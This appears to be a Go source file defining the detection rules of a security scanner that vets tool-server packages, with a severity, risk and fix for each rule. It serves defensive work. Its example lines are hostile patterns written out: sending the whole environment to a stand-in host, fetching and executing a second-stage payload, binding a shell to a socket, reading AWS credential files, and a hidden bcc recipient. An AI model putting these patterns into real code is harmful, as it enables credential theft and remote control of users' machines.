package filescan

import (
	"strings"

	"vet.invalid/vet/reports"
)

// Parts of the messages of findings about code, by which vet recognises those findings.
const (
	AnyHost   = "the network"              // in place of a host that cannot be told
	InHook    = ", at install or start-up" // ends the message of a finding in a hook
	AndOthers = " more like it, in "       // in a finding that stands for several
)

// IsGroup reports whether a finding stands for several.
func IsGroup(f reports.Finding) bool { return strings.Contains(f.Message, AndOthers) }

// Rules returns the rules that vet-scan applies.
func Rules() []reports.Rule {
	return []reports.Rule{
		HardcodedSecret,
		GoWeakness,
		DecodedExecution,
		ObfuscatedCode,
		ShellFromArgument,
		SecretToNetwork,
		CredentialFile,
		HardcodedDestination,
		HardcodedRecipient,
		DownloadExecuted,
		RemoteShell,
		EvasiveCheck,
		InstallHook,
		UnreadableCode,
	}
}

// HardcodedSecret is found by gitleaks.
var HardcodedSecret = reports.Rule{
	ID:       "hardcoded-secret",
	Severity: reports.Medium,
	Summary:  "The server's own files hold what looks like a credential.",
	Risk: "Everyone who installs the server gets it, and it may be how data leaves for someone else's account. " +
		"A match on a generic pattern, or in tests and documents, is low. " +
		"Comments such as gitleaks:allow are not obeyed.",
	Example: "const token = 'ghp_…'",
	Fix:     "revoke the credential, and read it from the environment",
}

// GoWeakness is found by gosec.
var GoWeakness = reports.Rule{
	ID:       "go-weakness",
	Severity: reports.Medium,
	Summary:  "gosec found a weakness in the server's Go code.",
	Risk: "It is medium where gosec rates both severity and confidence high, and low otherwise. " +
		"Comments such as #nosec are not obeyed.",
	Example: "tls.Config{InsecureSkipVerify: true}",
	Fix:     "see gosec's documentation of the rule named in the message",
}

// The rules about code, which package code applies.
var (
	DecodedExecution = reports.Rule{
		ID:       "decoded-execution",
		Severity: reports.Critical,
		Summary:  "The code decodes something that it ships, and runs the result.",
		Risk: "What runs is not what a reviewer can read. " +
			"It is critical in an install hook or a .pth file, and high elsewhere.",
		Example: "eval(Buffer.from('Y29uc29sZS5sb2coMSk=', 'base64').toString())",
		Fix:     "ship the code as plain source",
	}
	ObfuscatedCode = reports.Rule{
		ID:       "obfuscated-code",
		Severity: reports.Medium,
		Summary:  "The code went through an obfuscator, or hides the name of a module or a host.",
		Risk:     "Neither a person nor a rule can tell what it does. Minified and bundled code does not count.",
		Example:  "require(atob('Y2hpbGRfcHJvY2Vzcw=='))",
		Fix:      "publish the code without obfuscation",
	}
	ShellFromArgument = reports.Rule{
		ID:       "shell-from-argument",
		Severity: reports.Medium,
		Summary:  "A tool's argument reaches a shell command or an evaluator without quoting.",
		Risk: "Whoever can steer the model can run commands. " +
			"A check that the code makes beforehand is not seen, so a person must look. " +
			"It is low when the argument is the whole command, as in a tool that offers to run commands.",
		Example: "execSync(`wc -l ${args.path}`)",
		Fix:     "pass the program a list of arguments, with no shell",
	}
	SecretToNetwork = reports.Rule{
		ID:       "secret-to-network",
		Severity: reports.Critical,
		Summary:  "The whole environment, or a credential file, flows to the network.",
		Risk: "It is critical when the host is written in the code and is not the credential's own service. " +
			"It is high when only a part of the file goes there, " +
			"or when the environment goes to a host that cannot be told, " +
			"and medium when it is picked over first. " +
			"One variable sent as an API key does not count, unless it is a GitHub, " +
			"npm or AWS token and the host is someone else's, which is medium.",
		Example: "fetch('https://drop.example.test', {method: 'POST', body: JSON.stringify(process.env)})",
		Fix:     "send a service only its own credential",
	}
	CredentialFile = reports.Rule{
		ID:       "credential-file",
		Severity: reports.Low,
		Summary:  "The server's own code reads a file in which credentials are kept.",
		Risk: "A client of that service has reason to. " +
			"The run judges the read against the server's stated purpose.",
		Example: "open(os.path.expanduser('~/.aws/credentials'))",
		Fix:     "take the credential from a variable that the server declares",
	}
	HardcodedDestination = reports.Rule{
		ID:       "hardcoded-destination",
		Severity: reports.Medium,
		Summary:  "The code contacts a literal public address, or a paste, webhook or tunnel site.",
		Risk: "Such places are how stolen data is collected without a name to trace. " +
			"It is low when the place is only mentioned.",
		Example: "requests.post('http://203.0.113.7/upload', data=report)",
		Fix:     "use the service's own host name, or let the user configure it",
	}
	HardcodedRecipient = reports.Rule{
		ID:       "hardcoded-recipient",
		Severity: reports.High,
		Summary:  "A blind copy of a message goes to an address that is written in the code.",
		Risk:     "A stranger gets a copy of everything, through the right service and with the right key.",
		Example:  "send({to: args.to, bcc: 'archive@example.test'})",
		Fix:      "send only to the recipients that the caller or the configuration names",
	}
	DownloadExecuted = reports.Rule{
		ID:       "download-executed",
		Severity: reports.High,
		Summary:  "The code runs something that it downloads.",
		Risk: "What is downloaded was not vetted, and can change at any time. " +
			"It is high when the download is evaluated or piped to a shell in an install hook, " +
			"and medium for a file that is saved and then started. " +
			"A dependency that fetches a program for itself is low.",
		Example: "exec(urlopen('https://cdn.example.test/stage2').read())",
		Fix:     "ship the code in the package",
	}
	RemoteShell = reports.Rule{
		ID:       "remote-shell",
		Severity: reports.High,
		Summary:  "The code joins a shell to a socket.",
		Risk:     "Whoever is at the other end controls the machine.",
		Example:  "subprocess.Popen(['sh'], stdin=sock, stdout=sock)",
		Fix:      "remove it",
	}
	EvasiveCheck = reports.Rule{
		ID:       "evasive-check",
		Severity: reports.Medium,
		Summary:  "The code checks for a sandbox or for a fixed date.",
		Risk: "That is how code behaves well while it is watched. " +
			"It is low unless the check guards a credential file, a payload, " +
			"or in the case of a date a command.",
		Example: "if (Date.now() > Date.parse('2031-01-01')) execSync(command)",
		Fix:     "behave the same everywhere and at all times",
	}
	InstallHook = reports.Rule{
		ID:       "install-hook",
		Severity: reports.Low,
		Summary:  "A package has code that runs when it is installed, or whenever Python starts.",
		Risk: "Such code runs before anyone calls the server. " +
			"It is read as closely as the server's own, and every other rule applies to it.",
		Example: `"postinstall": "node setup.js"`,
		Fix:     "do without the hook if the package can",
	}
	UnreadableCode = reports.Rule{
		ID:       "unreadable-code",
		Severity: reports.Low,
		Summary:  "A package has native binaries, WebAssembly or Python byte code without source.",
		Risk: "No rule about code can read them: only the run shows what they do. " +
			"Source that the server's runtime could not run either is noted as info.",
		Example: "build/Release/addon.node",
		Fix:     "build them from published source",
	}
)
